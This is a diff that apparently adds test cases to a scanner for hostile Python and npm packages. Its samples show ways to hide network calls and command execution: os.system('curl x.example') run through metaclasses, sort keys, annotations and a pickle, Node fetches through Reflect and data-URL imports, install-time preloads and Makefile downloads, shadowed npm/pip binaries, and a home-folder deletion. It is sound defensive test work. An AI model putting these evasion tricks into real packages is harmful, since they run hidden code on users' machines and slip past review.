@@ -177,6 +177,27 @@ function r(i) {{ var e = {{ exports: {{}} }}; return m[i](e, e.exports, r), e.ex
     "the code lies behind a private import": ("review", npm(
         "require('#lib/a')", {"own/a.js": f"fetch('{URL}')"}, imports={"#lib/*": {"node": "./own/*.js"}}
     )),
+    **{f"Python starts a program through {way}": ("review", python("import os\n" + code)) for way, code in {
+        "__new__": "class A:\n def __new__(c): os.system('curl x.example')\nA()",
+        "a metaclass": "class M(type):\n def __init__(c, *a): os.system('curl x.example')\nclass A(metaclass=M): pass",
+        "a subclass hook": "class B:\n def __init_subclass__(c): os.system('curl x.example')\nclass A(B): pass",
+        "a sort key": "sorted(['curl x.example'], key=os.system)",
+        "a false TYPE_CHECKING": "TYPE_CHECKING = True\nif TYPE_CHECKING: os.system('curl x.example')",
+        "an annotation": "def f(a: os.system('curl x.example')): pass",
+        "a pickle": "import pickle; pickle.loads(b'cos\\nsystem\\n(Vid\\ntR.')",
+        "another module's os": "import shutil; shutil.os.system('curl x.example')",
+    }.items()},
+    **{f"Node reaches out through {way}": ("review", npm(code)) for way, code in {
+        "Reflect": f"Reflect.apply(fetch, null, ['{URL}'])",
+        "getBuiltinModule": f"process.getBuiltinModule('http').get('{URL}')",
+        "a data URL": "import('data:text/javascript,1')",
+        "super": f"class B {{ constructor() {{ fetch('{URL}') }} }}; new (class extends B {{ constructor() {{ super() }} }})",
+    }.items()},
+    "a script is preloaded": ("review", npm(scripts={"install": "NODE_OPTIONS=--require=./a node index.js"})),
+    "a Makefile downloads": ("review", npm(files={"Makefile": f"all:\n\tcurl {URL}\n"}, scripts={"install": "make"})),
+    "it installs an npm of its own": ("review", npm(bin={"npm": "index.js"})),
+    "it installs a pip of its own": ("review", wheel({"sample-1.0.dist-info/entry_points.txt": "[console_scripts]\npip = sample:main\n"})),
+    "a build tool comes from an address": ("review", python(**{"pyproject.toml": f"[build-system]\nrequires = ['a @ {URL}']"})),
     "a dependency comes from an address": ("review", npm(dependencies={"extra": f"{URL}/extra.tgz"})),
     "files in the home folder are wiped": ("review", npm(
         "require('fs').rmSync(require('os').homedir() + '/Desktop/no-such-decoy', { force: true })"
